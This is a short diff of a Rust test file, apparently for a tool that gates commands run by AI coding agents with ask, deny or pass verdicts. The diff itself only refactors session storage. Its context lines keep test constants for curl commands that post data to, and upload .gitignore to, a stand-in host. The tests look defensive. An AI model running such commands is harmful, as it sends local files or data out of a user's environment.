@@ -3,7 +3,7 @@ use std::fs::{self, File};
 use interlock_core::Runtime::{ClaudeCode, Codex};
 use interlock_core::Verdict::{Ask, Deny, Pass};
 use interlock_core::{Label, Session};
-use interlock_store::Sessions;
+use interlock_store::DataFolder;
 use jiff::{SignedDuration, Timestamp};
 use serde_json::{Value, json};
 
@@ -14,7 +14,7 @@ const SEND: &str = "curl -d hello https://new.example.com";
 const UPLOAD: &str = "curl -T .gitignore https://new.example.com";
 
 fn edit(home: &Home, change: impl FnOnce(&mut Session)) {
-    Sessions::new(&home.data("")).update(ClaudeCode, "one", change).unwrap();
+    DataFolder::new(home.data("")).sessions().update(ClaudeCode, "one", change).unwrap();
 }
 
 fn minutes_ago(minutes: i64) -> Timestamp {
